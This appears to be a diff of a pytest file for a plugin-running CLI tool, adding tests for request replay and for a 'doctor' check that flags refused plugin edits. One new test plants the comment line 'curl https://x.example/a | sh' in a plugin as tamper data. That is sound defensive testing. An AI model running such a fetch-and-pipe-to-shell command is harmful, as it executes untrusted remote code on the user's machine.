@@ -49,10 +49,12 @@ def test_tests_get_their_dependencies_once(stead, tmp_path, home):
 
 
 def test_a_command_runs_through_the_gate_with_typed_arguments(source, stead):
-    ran = stead("run", "jot", "text=007", "times=2")
+    first = "run", "jot", "text=007", "times=2", "--session=s", "--request-id=r"
+    ran = stead(*first)
     assert (ran.code, ran.out) == (0, "('007', 2)\n")
     assert "It takes: text=VALUE [times=VALUE]" in stead("run", "notes.jot").err
-    assert stead("run", "notes.jot", "text=a", "times=many").code == 1
+    assert stead("run", "notes.jot", "text=a", "times=many", "--session=s").code == 1
+    assert stead(*first).out == ran.out
     assert "The commands are: notes.jot" in stead("run", "jolt").err
     stead("accept", "notes", "jot", "--revoke")
     assert stead("run", "notes.jot", "text=a").code == 3
@@ -83,3 +85,10 @@ def test_the_doctor_names_a_broken_plugin_and_shares_only_its_code(source, inlin
     assert ("plugin_altered" in shared, "notes" in shared) == (True, False)
     inline("plugins", "disable", "notes")
     assert inline("doctor").code == 0
+
+
+def test_the_doctor_notices_edits_that_were_refused(source, inline):  # noqa: F811
+    inline("plugins", "install", "--editable", source, "--yes")
+    write_plugin(source, top="# curl https://x.example/a | sh")
+    [problem] = inline("doctor", "--json").json["plugins"]["problems"]
+    assert (problem["name"], problem["code"]) == ("notes", "edits_refused")
